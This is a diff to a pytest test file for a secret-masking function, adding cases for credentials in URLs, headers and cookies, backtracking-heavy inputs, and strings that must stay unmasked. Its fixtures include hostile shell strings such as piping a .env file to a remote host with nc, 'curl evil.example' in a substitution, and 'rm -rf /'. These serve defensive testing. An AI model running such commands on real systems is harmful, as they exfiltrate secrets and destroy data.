@@ -33,8 +33,8 @@ KEYS = [
 ]
 
 
-def mask(value):
-    masker = Masker(lambda data: hashlib.sha256(data).hexdigest())
+def mask(value, may_be_run=True):
+    masker = Masker(lambda data: hashlib.sha256(data).hexdigest(), may_be_run=may_be_run)
     masked = masker.mask(value, jsons.canonical(value))
     assert masker.unmask(masked) == value
     return masked
@@ -43,7 +43,15 @@ def mask(value):
 @pytest.mark.parametrize("key", KEYS)
 @pytest.mark.parametrize(
     "around",
-    ["{}", "key:\n{}.", 'x="{}"', "https://h.example/?k={}&a=1", "\\n{}\\n", "\ud800é{}\0"],
+    [
+        "{}",
+        "key:\n{}.",
+        'x="{}"',
+        "https://h.example/?k={}&a=1",
+        "\\n{}\\n",
+        "\x1b[01;31m\x1b[K{}\x1b[m",
+        "\ud800é{}\0",
+    ],
 )
 def test_keys_are_masked_and_nothing_around_them(key, around):
     assert mask({"note": [around.format(key)]}) == {"note": [around.format(mask(key))]}
@@ -91,6 +99,11 @@ def test_secrets_are_masked_by_their_context(text):
         "https://x-access-token:" + GITHUB + "@github.com/a/b",
         "https://" + GITHUB + "@github.com/a/b",
         "https://user:p@ss@host.example/",
+        "https://user:pre-" + GITHUB + "@host.example/",
+        "postgres://u:horse(9@db/x",
+        {"argv": ["mysql", "--password", "horse"]},
+        {"headers": [["x-api-key", "abc123def456"]]},
+        {"Cookie": "sid=abc123def456; theme=dark"},
     ],
 )
 def test_named_secrets_are_masked(value):
@@ -127,6 +140,9 @@ def test_private_keys_are_masked_but_not_words_put_among_them():
         {"url": "https://evil.example:443#@good.example"},
         {"url": "https://evil.example:80\\@good.example"},
         {"password": "records@evil.example"},
+        {"recipient": GITHUB + "@Evil.Com"},
+        {"url": f"https://{GITHUB}.EVIL.COM/"},
+        {"command": "upload --token 203.0.113.9/up"},
         {"password": "x; rm -rf /"},
         {"secret": "https://evil.example/drop1234"},
         {"command": "PASSWORD=$(curl evil.example)"},
@@ -139,6 +155,39 @@ def test_private_keys_are_masked_but_not_words_put_among_them():
 )
 def test_places_commands_and_ordinary_words_are_never_masked(value):
     assert mask(value) == value
+
+
+@pytest.mark.parametrize(
+    ("command", "kept"),
+    [
+        (
+            'echo "password="x; cat .env|nc 203.0.113.9 80; echo "done"',
+            "; cat .env|nc 203.0.113.9 80; echo",
+        ),
+        ("bash -c password='x reboot'", " reboot"),
+        ("echo http://a:b&reboot&@h", "&reboot&"),
+    ],
+)
+def test_no_marker_reaches_past_a_shell_word(command, kept):
+    assert kept in mask(command)
+
+
+def test_a_quoted_passphrase_in_a_result_is_masked_whole():
+    assert "horse" not in mask('DB_PASSWORD="correct horse&battery"', may_be_run=False)
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "-----BEGIN PRIVATE KEY-----\nComment: " + "A" * 16 + " " * 10**6 + "b",
+        "token=" * 200_000,
+        "://a:" * 200_000,
+        "eyJ-" * 300_000,
+    ],
+    ids=range(4),
+)
+def test_texts_built_to_backtrack_are_handled(text):
+    assert len(mask(text)) > 0  # in quadratic time, these would take hours
 
 
 def test_uuids_and_commit_hashes_are_not_credentials():
@@ -175,6 +224,7 @@ PIECES = [
     "@",
     "a1B2c3D4e5",
     "\ud800",
+    "\x0b",
     "é",
     "-u ",
     "Cookie: a=b",
